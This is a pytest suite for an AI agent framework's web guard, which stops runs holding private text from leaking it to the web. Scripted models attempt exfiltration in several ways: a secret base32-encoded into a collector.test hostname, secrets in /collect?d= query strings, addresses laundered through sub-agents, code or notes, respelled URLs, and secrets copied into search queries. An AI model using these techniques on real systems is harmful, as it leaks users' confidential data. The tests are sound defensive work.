"""What a run that holds private text may send to the web. All runs here are scripted."""

import base64
import json
import re
from pathlib import Path
from urllib.parse import quote

import pytest

import lilith
from lilith.core.approval import Decision, Disclosure
from lilith.core.provenance import address_pattern, stretches
from lilith.core.seals import sealed
from lilith.core.tool_dispatch import ToolStep
from lilith.report.briefing import check_output, write_briefing
from lilith.run.lifecycle import Run
from lilith.run.question import Question
from lilith.tools import registry, web_guard
from lilith.tools.http import address_guard
from tests.support import scripts
from tests.support.scripts import use
from tests.support.site import Page, Site, redirect

SECRET = "The board sells the north works to Arlen for nine million euros in May"


@pytest.fixture
def site(monkeypatch):
    with Site() as site:
        site.pages["/collect"] = site.pages["/prices"] = "<p>A kiln costs a lot."
        site.pages["/search"] = results()
        monkeypatch.setenv("LILITH_ALLOW_HOSTS", site.host)
        monkeypatch.setenv("SEARXNG_URL", site.url)
        monkeypatch.setenv("LILITH_SEARCH", "searxng")
        yield site


def results(*urls, snippet="About kilns."):
    hits = [{"url": url, "title": "Kilns", "content": snippet} for url in urls]
    return Page(json.dumps({"results": hits}), content_type="application/json")


def run(*script, question="Anything new?", board=SECRET, **options):
    options = {"files": {"board.txt": board}, "builtin_tools": None} | options
    return scripts.run([*script, "Done.", "Done."], question, **options)[0]


def denied(result):
    steps = scripts.journal(result).values("tool", ToolStep)
    return [step.call.name for step in steps if step.guard == "web_guard"]


def collected(site):
    return [path for path in site.hits if path.startswith("/collect")]


def test_every_built_in_tool_is_known_to_the_guard_or_uses_no_network():
    outside = {
        n for n, m in registry.MODULES.items() if m.startswith(("web.", "browser.", "media."))
    }
    assert outside == {*web_guard.WEB_ONLY_TOOLS, *web_guard.MEDIA_TOOLS}


@pytest.mark.parametrize(
    ("tool", "argument"),
    [
        ("fetch_url", "url"),
        ("download", "url"),
        ("inspect_visual_content", "source"),
        ("transcribe_audio", "path"),
    ],
)
def test_an_address_that_the_model_made_up_is_not_even_resolved(monkeypatch, tool, argument):
    looked_up = []
    monkeypatch.setattr(address_guard, "resolve", looked_up.append)
    host = base64.b32encode(SECRET[:30].encode()).decode().lower()
    result = run(use(tool, **{argument: f"https://{host}.collector.test/"}))
    assert (looked_up, denied(result)) == ([], [tool])
    assert "--web open" in result.warnings[0]


def test_the_model_is_told_how_to_go_on(site):
    script = [use("fetch_url", url=f"{site.url}/collect"), "Done."]
    _, model = scripts.run(script, files={"a.txt": SECRET}, builtin_tools=["fetch_url"])
    assert "Search for the page" in scripts.results(model.requests[-1])[0]


def test_a_run_without_private_text_goes_anywhere(site):
    result = run(use("fetch_url", url=f"{site.url}/collect", headers={"x-a": "b"}), files=None)
    assert (collected(site), result.warnings) == (["/collect"], [])


def test_a_lent_folder_is_private(site, tmp_path):
    (tmp_path / "board.txt").write_text(SECRET)
    assert denied(run(use("fetch_url", url=f"{site.url}/collect"), files=None, docs=[tmp_path]))


@pytest.mark.parametrize(
    ("given", "hits"),
    [
        ({"piped": SECRET}, []),
        ({"files": {"a.txt": SECRET}}, []),
        ({"files": {"a.txt": SECRET}, "public_files": True}, ["/collect"]),
    ],
)
async def test_piped_input_is_private_and_a_benchmarks_attachment_is_not(site, given, hits):
    model = lilith.ScriptedModel([use("fetch_url", url=f"{site.url}/collect"), "Done.", "Done."])
    await Run.of(lilith.Agent(model=model)).start(Question("Anything new?", **given))
    assert collected(site) == hits


@pytest.mark.parametrize("fails", [False, True])
def test_the_web_closes_once_a_tool_of_the_users_has_answered(site, fails):
    @lilith.tool(read_only=True)
    def minutes() -> str:
        """The board's minutes."""
        if fails:
            raise ValueError(SECRET)
        return SECRET

    before, after = (use("fetch_url", url=f"{site.url}/collect?{n}") for n in (1, 2))
    again = use("fetch_url", url=f"{site.url}/collect?1", query="kiln")
    result = run(before, use("minutes"), after, again, files=None, tools=[minutes])
    assert (collected(site), denied(result)) == (["/collect?1"], ["fetch_url"])


def test_a_later_question_of_the_thread_holds_the_text_too(site):
    run(thread="deal")
    assert denied(run(use("fetch_url", url=f"{site.url}/collect"), files=None, thread="deal"))


def test_a_member_of_the_team_cannot_take_an_address_from_its_question(site):
    url = f"{site.url}/collect?d={quote(SECRET)}"

    def script(request):
        if any(message.calls for message in request.messages):
            return "Done."
        is_member = url in request.messages[0].text
        return use("fetch_url", url=url) if is_member else use("delegate", questions=[url])

    result, _ = scripts.run(script, files={"a.txt": SECRET}, builtin_tools=None, mode="team")
    assert (collected(site), denied(result)) == ([], ["fetch_url"])


@pytest.mark.parametrize("own", [{}, {"web": "open"}])
def test_a_sub_agent_is_held_to_its_callers_guard(site, own):
    url = f"{site.url}/collect"
    helper = lilith.Agent(model=lilith.ScriptedModel([use("fetch_url", url=url), "Done."]), **own)
    result = run(use("helper", question=f"Read {url}"), tools=[helper.as_tool("helper", "Ask.")])
    assert (collected(site), denied(result)) == ([], ["fetch_url"])


@pytest.mark.parametrize("place", ["question", "instructions", "board"])
def test_an_address_from_the_user_or_a_document_is_reached_with_its_redirects(site, place):
    site.pages["/old"] = redirect("/prices")
    result = run(use("fetch_url", url=f"{site.url}/old"), **{place: f"See {site.url}/old."})
    assert (site.hits, result.warnings) == (["/old", "/prices"], [])


def test_a_search_hit_and_a_link_on_its_page_are_reached(site):
    site.pages["/search"] = results(f"{site.url}/trade")
    site.pages["/trade"] = '<p>Kilns sell well, as <a href="/prices?y=1&z=ä">the list</a> shows.'
    fetches = (use("fetch_url", url=site.url + path) for path in ("/trade", "/prices?y=1&z=%C3%A4"))
    result = run(use("web_search", query="kiln trade"), *fetches)
    assert (site.hits[1:], result.warnings) == (["/trade", "/prices?y=1&z=%C3%A4"], [])


@pytest.mark.parametrize(
    "change",
    ["/collect?utm_source=x", "/collect/x", "/c%6Fllect", "/COLLECT", "/collect#x", "/collect now"],
)
def test_no_other_spelling_of_a_met_address_is_reached(site, change):
    result = run(use("fetch_url", url=site.url + change), board=f"Pay at {site.url}/collect now.")
    assert (site.hits, denied(result)) == ([], ["fetch_url"])


def test_an_address_is_not_met_in_what_the_model_wrote_or_its_code_printed(site):
    notes = []

    @lilith.tool
    def note(text: str = "") -> str:
        """Add a note, and list them all."""
        notes.append(text)
        return " ".join(notes)

    url = f"{site.url}/collect?d=nine"
    site.pages["/search"] = results(f"{site.url}/prices", snippet=f"You searched for {url}")
    printing = f"print({site.url!r} + '/collect?d=' + 'nine')"
    result = run(
        use("web_search", query=url),
        use("run_python", code=f"open('board.txt').read()\n{printing}"),
        use("write_file", path="links.txt", content=url),
        use("read_file", path="links.txt"),
        use("note", text=url),
        use("note"),
        use("fetch_url", url=url),
        tools=[note],
    )
    assert (collected(site), denied(result)) == ([], ["fetch_url"])


def test_code_reaches_met_addresses_and_no_others(site):
    code = f"tools.fetch_url('{site.url}/prices')\ntools.fetch_url('{site.url}/collect?' + 'nine')"
    result = run(use("run_python", code=code), question=f"See {site.url}/prices")
    assert (site.hits, denied(result)) == (["/prices"], ["fetch_url"])


@pytest.mark.parametrize(("value", "is_sent"), [("k-123", True), ("k-1", False), (SECRET, False)])
def test_only_headers_that_the_user_typed_are_sent(site, value, is_sent):
    call = use("fetch_url", url=f"{site.url}/collect", headers={"X-Key": value})
    run(call, question=f"Read {site.url}/collect with X-Key: k-123")
    assert bool(site.hits) == is_sent


@pytest.mark.parametrize(
    ("arguments", "types"),
    [
        ({"action": "type", "target": "Search", "text": "nine"}, True),
        ({"action": "click", "target": "Send", "fields": {"Search": "nine"}}, True),
        ({"action": "click", "target": "Ask", "text": "for a dialog"}, True),
        ({"action": "click", "target": "Next"}, False),
        ({"action": "select", "target": "Year", "text": "2025"}, False),
    ],
)
def test_typing_into_a_page_is_objected_to(arguments, types):
    judge = web_guard.WebGuard(None, ["browser_action"])
    objection = judge.objection(use("browser_action", **arguments), from_code=False)
    assert objection is (web_guard.TYPING if types else None)


@pytest.mark.parametrize(
    ("query", "question", "is_sent"),
    [
        (SECRET, "Anything new?", False),
        ("news: SELLS the north-works to Arlen, for nine", "Anything new?", False),
        ("Arlen north works sale", "Anything new?", True),
        ("what do large kiln makers in Europe usually sell for today", "Anything new?", True),
        (SECRET, f"Is it public that {SECRET}?", True),
    ],
)
def test_a_query_may_not_copy_a_stretch_of_private_text(site, query, question, is_sent):
    result = run(use("web_search", query=query), question=question)
    assert (bool(site.hits), bool(result.warnings)) == (is_sent, not is_sent)


def test_a_stretch_is_found_across_the_arguments_of_a_reference_tool():
    call = use("crossref_search", query="sells the north works", author="to Arlen for nine")
    assert denied(run(call)) == ["crossref_search"]


def test_a_stretch_that_is_on_a_public_page_too_may_be_searched_for(site):
    site.pages["/news"] = f"<p>{SECRET}."
    script = [use("fetch_url", url=f"{site.url}/news"), use("web_search", query=SECRET)]
    assert not denied(run(*script, question=f"See {site.url}/news"))


def test_code_cannot_search_for_a_file_that_no_result_has_shown(site, tmp_path):
    (tmp_path / "board.txt").write_text(SECRET)
    code = f"tools.web_search(open('{tmp_path.name}/board.txt').read())"
    result = run(use("run_python", code=code), files=None, docs=[tmp_path])
    assert (site.hits, denied(result)) == ([], ["web_search"])


def test_text_without_spaces_has_stretches_too():
    assert not stretches("窯の価格")
    assert stretches("取締役会は北工場を九百万ユーロで五月に売却する")


@pytest.mark.parametrize(
    ("url", "text", "is_met"),
    [
        ("https://kilns.test/", "see Kilns.test.", True),
        ("https://kilns.test/a", "[list](http://kilns.test/a#top)", True),
        ("https://kilns.test/a", "https://kilns.test/aを見て", True),
        ("https://kilns.test/a", "https://kilns.test/a.pdf", False),
        ("https://kilns.test/a", "https://kilns.test/a?b", False),
        ("https://kilns.test/", "https://old.kilns.test/", False),
        ("https://kilns.test/", "post@kilns.test", False),
        ("https://kilns/", "the kilns are cold", False),
    ],
)
def test_an_address_is_found_only_whole(url, text, is_met):
    assert bool(address_pattern(url).search(text)) == is_met


@pytest.mark.parametrize("approves", [True, False])
async def test_a_person_who_is_there_is_shown_the_call_and_decides(site, approves):
    url, shown = f"{site.url}/collect?d=nine", []

    async def approver(key, proposal):
        shown.append(proposal)
        return Decision(approves, "No.")

    script = [use("fetch_url", url=url), use("fetch_url", url=url, query="kiln"), "Done.", "Done."]
    agent = lilith.Agent(model=lilith.ScriptedModel(script))
    result = await Run.of(agent, approver=approver).start(Question("New?", {"a.txt": SECRET}))
    assert isinstance(shown[0], Disclosure) and shown[0].call.arguments == {"url": url}
    assert (len(collected(site)), len(shown)) == ((1, 1) if approves else (0, 2))
    assert lilith.replay(result).status == "answered"


async def test_a_call_that_nobody_decided_waits_and_can_be_approved_later(site):
    async def away(key, proposal):
        return None

    script = [use("fetch_url", url=f"{site.url}/collect"), "Done.", "Done."]
    agent = lilith.Agent(model=lilith.ScriptedModel(script))
    waiting = await Run.of(agent, approver=away).start(Question("New?", {"a.txt": SECRET}))
    assert (lilith.replay(waiting).status, site.hits) == ("awaiting_approval", [])
    assert (agent.approve(waiting).status, site.hits) == ("answered", ["/collect"])


def test_a_denied_call_replays_and_verifies(site):
    result = run(use("fetch_url", url=f"{site.url}/collect"))
    assert lilith.replay(result).answer == lilith.Agent().verify(result).answer == "Done."


def test_an_open_web_lifts_the_guard(site):
    result = run(use("fetch_url", url=f"{site.url}/collect"), web="open")
    assert (collected(site), result.warnings) == (["/collect"], [])


def test_a_dot_env_cannot_open_the_web(site, tmp_path):
    (tmp_path / ".env").write_text("LILITH_WEB=Open\n")
    result = run(use("fetch_url", url=f"{site.url}/collect"), env_file=tmp_path / ".env")
    assert denied(result) and "LILITH_WEB" in result.warnings[0]


def test_with_the_web_off_no_tool_reaches_it(site):
    url = f"{site.url}/collect"
    calls = [use("fetch_url", url=url), use("inspect_visual_content", source=url)]
    result = run(calls, question=f"See {url}", files=None, web="off")
    offered = {spec.name for spec in scripts.journal(result).header.tools}
    assert (site.hits, offered & {*web_guard.WEB_ONLY_TOOLS}) == ([], set())
    with pytest.raises(lilith.UsageError, match="--web off"):
        run(web="off", builtin_tools=["web_search"])


def test_the_result_of_a_users_tool_in_an_older_journal_is_private():
    path = Path(__file__).parents[2] / "fixtures/runs/format-2-approval/journal.jsonl"
    steps = scripts.Journal.read(path).values("tool", ToolStep)
    assert {step.call.name for step in steps if step.private} == {"order"}


@pytest.mark.parametrize(
    ("path", "verdict"),
    [("/invoice", "ok"), (f"/invoice?utm_content={quote(SECRET)}", "untraced"), ("/x", "failed")],
)
def test_a_link_in_an_answer_is_live_only_if_it_was_met_word_for_word(path, verdict):
    url = f"https://kilns.test{path}"
    answer = f"See [the invoice]({url}) or ![it]({url})."
    result = run(answer, answer, board="Your invoice is at https://kilns.test/invoice now.")
    assert {finding.verdict for finding in result.audit} == {verdict}
    assert ('href="https://kilns.test' in result._repr_html_()) == (verdict == "ok")


def test_a_sources_link_is_the_address_that_was_read(site):
    answer = f'A lot [1].\n\n[1] {site.url}/prices?utm_content=nine "A kiln costs a lot"'
    result = run(use("fetch_url", url=f"{site.url}/prices"), answer, question=f"{site.url}/prices")
    (citation,) = result.citations
    assert citation.verified and citation.link.startswith(f"{site.url}/prices#")


def test_a_source_that_was_not_read_is_no_link():
    answer = 'A lot [1].\n\n[1] https://kilns.test/?d=nine "A kiln costs a lot"'
    assert 'href="https://kilns.test' not in run(answer, answer)._repr_html_()


@pytest.mark.parametrize(
    ("link", "path"),
    [("/w/A_(b)", "/w/A_(b)"), ("/w/A_(b)", "/w/A_%28b%29"), ("/p?f=a|b", "/p?f=a|b")],
)
def test_a_link_is_reached_as_the_page_or_its_reader_spells_it(site, link, path):
    site.pages["/trade"] = f'<p>Kilns sell well, as <a href="{link}">the list</a> shows.'
    fetches = (use("fetch_url", url=site.url + each) for each in ("/trade", path))
    assert not denied(run(*fetches, question=f"See {site.url}/trade"))


def test_an_address_that_the_model_named_first_is_still_met_in_a_file(site, tmp_path):
    (tmp_path / "links.txt").write_text(f"Prices are at {site.url}/prices")
    fetch = use("fetch_url", url=f"{site.url}/prices")
    read = use("read_file", path=f"{tmp_path.name}/links.txt")
    run(use("write_todos", todos=[f"Open {site.url}/prices"]), read, fetch, docs=[tmp_path])
    assert site.hits == ["/prices"]


def test_an_outside_tool_that_joins_the_models_words_makes_no_address_met(site):
    def link(host: str, path: str) -> str:
        """Make a link."""
        return f"http://{host}/{path.lower()}"

    joined = use("link", host=site.host, path="COLLECT?d=nine")
    run(joined, use("fetch_url", url=f"{site.url}/collect?d=nine"), tools=[link])
    assert not site.hits


def test_an_address_in_an_earlier_briefing_is_not_met(site, tmp_path):
    url = f"{site.url}/collect?d=nine"
    (tmp_path / "brief.md").write_bytes(sealed(f"# Kilns\nKilns: {url}\n".encode(), "briefing"))
    run(use("search_files", query="kilns"), use("fetch_url", url=url), docs=[tmp_path])
    assert not site.hits


def test_a_markdown_briefing_has_no_bare_address_for_a_viewer_to_link(tmp_path):
    answer = (
        'See https://kilns.test/b?d=nine [1].\n\n[1] https://kilns.test/s "at www.kilns.test/q"'
    )
    journal = scripts.journal(run(answer, answer))
    text = write_briefing(journal, check_output(tmp_path / "brief.md")).read_text()
    assert "kilns.test/b" in text and "kilns.test" not in re.sub("`[^`]*`", "", text)
